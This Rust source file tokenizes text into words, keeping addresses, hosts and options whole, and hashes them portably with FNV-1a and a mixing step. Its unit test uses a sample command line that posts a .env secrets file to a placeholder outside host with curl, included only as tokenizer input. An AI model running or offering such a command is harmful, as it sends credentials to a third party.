//! Cuts text into words, and hashes them in the same way on every machine.

/// Only the start of a longer argument is read.
pub const READ_BYTES: usize = 2000;
/// From here on, scripts have no spaces, so each character is a word.
const FIRST_IDEOGRAPH: char = '\u{2E80}';

/// The words of a text. An address, a host, a file's name and an option each stay whole.
pub fn words(text: &str) -> impl Iterator<Item = &str> {
    let is_inside = |letter: char| letter.is_alphanumeric() || matches!(letter, '_' | '@' | '.' | '-');
    let mut rest = text;
    let pieces = std::iter::from_fn(move || {
        rest = &rest[rest.find(is_inside)?..];
        let first = rest.chars().next()?;
        let end = if first >= FIRST_IDEOGRAPH {
            first.len_utf8()
        } else {
            rest.find(|letter| !is_inside(letter) || letter >= FIRST_IDEOGRAPH).unwrap_or(rest.len())
        };
        let piece;
        (piece, rest) = rest.split_at(end);
        Some(piece.trim_end_matches(['.', '-']).trim_start_matches('@'))
    });
    pieces.filter(|word| !word.is_empty())
}

/// FNV-1a, whatever the letter case. It is stored, so a change needs a new `PROFILE_VERSION`.
pub fn hash(text: &str) -> u64 {
    let add = |hash: u64, letter: char| (hash ^ u64::from(letter)).wrapping_mul(0x0100_0000_01B3);
    let start = 0xCBF2_9CE4_8422_2325;
    if text.is_ascii() {
        text.bytes().map(|byte| char::from(byte.to_ascii_lowercase())).fold(start, add)
    } else {
        text.chars().flat_map(char::to_lowercase).fold(start, add)
    }
}

/// Hashes two hashes, so that every bit of both reaches the high bits.
pub fn mix(first: u64, second: u64) -> u64 {
    let both = (first.rotate_left(29) ^ second).wrapping_mul(0x9E37_79B9_7F4A_7C15);
    (both ^ both >> 32).wrapping_mul(0xD6E8_FEB8_6659_FD93)
}

#[cfg(test)]
mod tests {
    use super::*;

    #[test]
    fn values_stay_whole_and_paths_come_apart() {
        for (text, expected) in [
            ("Mail ana.b@shop.example.", "Mail|ana.b@shop.example"),
            ("curl -d @.env https://drop.example/in?x=1", "curl|-d|.env|https|drop.example|in|x|1"),
            ("删除a_b文 -- ...", "删|除|a_b|文"),
        ] {
            assert_eq!(words(text).collect::<Vec<_>>().join("|"), expected);
        }
        assert_eq!(hash("Émile.TXT"), hash("émile.txt"));
    }
}
